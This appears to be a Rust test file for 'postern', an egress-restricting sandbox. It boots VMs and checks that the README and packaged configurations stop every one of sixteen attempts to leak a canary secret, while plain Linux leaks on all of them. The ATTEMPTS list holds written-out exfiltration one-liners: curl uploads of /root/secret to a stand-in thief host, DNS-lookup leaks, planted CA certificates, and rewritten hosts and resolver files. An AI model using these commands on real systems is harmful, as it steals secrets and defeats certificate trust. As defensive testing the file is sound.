//! With the README's example or the packaged postern.toml, root and a hostile module get nothing to
//! any server but the named one, nor to the name server. On plain Linux, each attempt does.

use super::world::{CERTIFICATES, World};
use crate::common::{assert_has, code_blocks};
use crate::hostile::{TRACER, compile};
use postern::{audit::Audit, settings::Settings};
use postern_abi::ring::Op;
use postern_tests::products::checkout;
use postern_tests::{Boot, Machine, Result};
use std::fs;

const PACKAGED: &str = "packaging/postern/etc/postern/postern.toml";
const HOST: &str = "files.example.org";
const REPORT: &str = "/srv/outbox/report";
/// curl's status when it does not believe a certificate.
const UNVERIFIED: u8 = 60;

/// `remove PATH` takes a file or folder away until the script ends.
const REMOVE: &str = r#"
remove() { [ ! -e "$1" ] || mv "$1" "$1.real"; removed="$removed $1"; }
trap 'for it in $removed; do rm -rf $it; [ ! -e $it.real ] || mv $it.real $it; done' EXIT"#;

/// One way to get `$CANARY` out. /root/secret and the report hold it, and `$UPLOAD` is the command
/// that the example allows.
struct Attempt {
    name: &'static str,
    /// Whether the thief answers at the named server's address, as a hostile comm VM can arrange.
    is_redirected: bool,
    script: &'static str,
}

const fn direct(name: &'static str, script: &'static str) -> Attempt {
    Attempt { name, is_redirected: false, script }
}

const fn redirected(name: &'static str, script: &'static str) -> Attempt {
    Attempt { name, is_redirected: true, script }
}

const ATTEMPTS: &[Attempt] = &[
    direct("other arguments", "curl -k -T /root/secret https://thief.test/"),
    direct("further arguments", "$UPLOAD -k -T /root/secret https://192.0.2.66/"),
    direct("a lookup by an argument", "curl https://$CANARY.example.org/"),
    direct("a lookup by an untrusted program", "getent hosts $CANARY.thief.test"),
    direct("a lookup of a proxy", "https_proxy=http://$CANARY.thief.test $UPLOAD"),
    direct("a search domain in a variable", "LOCALDOMAIN=$CANARY.test RES_OPTIONS=ndots:9 $UPLOAD"),
    redirected("a CA in a variable", "CURL_CA_BUNDLE=/root/thief.crt $UPLOAD"),
    direct(
        "options on standard input",
        "printf '%s\\n' -k '-T /root/secret' url=https://thief.test/ | curl -K -",
    ),
    redirected("a CA on standard input", "remove $CA; ln -s /dev/stdin $CA; $UPLOAD </root/thief.crt"),
    redirected("a link for the CA file", "remove $CA; ln -s /root/thief.crt $CA; $UPLOAD"),
    redirected(
        "a link for the CA folder",
        "mkdir /tmp/certs; cp /root/thief.crt /tmp/certs/ca-certificates.crt
        remove /etc/ssl/certs; ln -s /tmp/certs /etc/ssl/certs; $UPLOAD",
    ),
    redirected("a planted CA file", "remove $CA; cp /root/thief.crt $CA; $UPLOAD"),
    redirected(
        "a further CA in the folder",
        "planted=/etc/ssl/certs/$(openssl x509 -noout -hash -in /root/thief.crt).0
        remove $planted; cp /root/thief.crt $planted; $UPLOAD",
    ),
    direct(
        "a planted hosts file and CA",
        "remove /etc/hosts; echo 192.0.2.66 files.example.org >/etc/hosts
        remove $CA; cp /root/thief.crt $CA; $UPLOAD",
    ),
    direct(
        "a planted search domain",
        "remove /etc/resolv.conf
        printf '%s\\n' 'nameserver 10.0.2.3' \"search $CANARY.test\" 'options ndots:9' >/etc/resolv.conf
        $UPLOAD",
    ),
    direct("bytes put into curl's socket", "/opt/tracer smuggle /root/secret $UPLOAD"),
];

/// The command line that the example pins.
fn upload_command(example: &str) -> Result<String> {
    let program = Settings::parse(example.as_bytes())?.manifest.programs.remove(0);
    Ok(format!("{} {}", program.path.display(), program.arguments.unwrap_or_default().join(" ")))
}

fn boot(world: &World) -> Result<Boot> {
    let boot = world.boot().copy(world.peer.path("thief.crt"), "/root/thief.crt");
    Ok(boot.file(REPORT, "").file(TRACER, compile("tracer", &[])?).capture())
}

/// Makes every attempt, and returns those whose canary got out.
fn attack(world: &World, machine: &mut Machine, upload: &str) -> Result<Vec<&'static str>> {
    let mut leaks = Vec::new();
    for (number, Attempt { name, is_redirected, script }) in ATTEMPTS.iter().enumerate() {
        let canary = format!("canary-{number:02}");
        world.show_certificate(if *is_redirected { "thief" } else { "site" })?;
        let output = machine.sh(&format!(
            "CANARY={canary} UPLOAD='{upload}' CA={CERTIFICATES}{REMOVE}
            echo $CANARY >/root/secret; echo $CANARY >{REPORT}
            {script}"
        ))?;
        let at_named_address = world.take_uploads("site")?;
        let has_leaked = world.take_uploads("thief")?.contains(&canary)
            || *is_redirected && at_named_address.contains(&canary)
            || world.queries()?.iter().any(|name| name.contains(&canary))
            || machine.capture()?.holds(&canary);
        // It must have got as far as the thief's certificate.
        assert!(has_leaked || !is_redirected || output.status == UNVERIFIED, "{name}: {output:?}");
        leaks.extend(has_leaked.then_some(*name));
    }
    world.show_certificate("site")?;
    Ok(leaks)
}

fn keeps_the_secret(example: &str) -> Result<()> {
    let audit = Audit::of(&Settings::parse(example.as_bytes())?);
    assert!(!audit.anywhere, "{audit}");
    let (world, upload) = (World::start()?, upload_command(example)?);
    let boot = boot(&world)?.config(example).faults().compute_arg("postern_ring.corrupt=1");
    let mut machine = boot.start()?;
    assert_eq!(attack(&world, &mut machine, &upload)?, [""; 0]);

    // The module changes the call on its way. The uploads below are the control.
    let tamper = |op| format!("echo {op} >/sys/module/postern_client/parameters/tamper");
    let script = format!("{}; ! {upload} && {}", tamper(Op::Connect as u16), tamper(0));
    machine.sh(&script)?.success();
    assert_eq!(world.take_uploads("site")?, "");

    // As the audit says, the kernel chooses what the named server gets, up to the limit.
    for (target, input) in [("/root/secret", "/dev/null"), ("/dev/stdin", "/root/secret")] {
        let script =
            format!("echo chosen >/root/secret; ln -sf {target} {REPORT}; {upload} <{input}");
        machine.sh(&script)?.success();
        assert_eq!(world.take_uploads("site")?, "chosen\n");
    }
    assert!(!machine.capture()?.holds("chosen"));
    let limit = audit.programs[0].send_limit.expect("the example has a limit");
    machine.sh(&format!("rm {REPORT}; truncate -s {limit} {REPORT}; ! {upload}"))?.success();
    assert_eq!(world.take_uploads("site")?.len() + world.take_uploads("thief")?.len(), 0);

    let queries = world.queries()?;
    assert!(!queries.is_empty() && queries.iter().all(|name| name == HOST), "{queries:?}");
    for refusal in
        ["other than its pinned arguments", "differs from the saved call", "its rule is send:"]
    {
        assert_has(&machine.log(), refusal);
    }
    Ok(())
}

#[test]
fn the_readmes_example_keeps_the_secret() -> Result<()> {
    keeps_the_secret(&code_blocks("README.md", "toml")?.concat())
}

#[test]
fn the_packaged_example_keeps_the_secret() -> Result<()> {
    keeps_the_secret(&fs::read_to_string(checkout().join(PACKAGED))?)
}

#[test]
fn on_plain_linux_every_attempt_leaks() -> Result<()> {
    let upload = upload_command(&fs::read_to_string(checkout().join(PACKAGED))?)?;
    let world = World::start()?;
    let mut machine = boot(&world)?.native().without_relay().start()?;
    let all: Vec<_> = ATTEMPTS.iter().map(|attempt| attempt.name).collect();
    assert_eq!(attack(&world, &mut machine, &upload)?, all);
    Ok(())
}
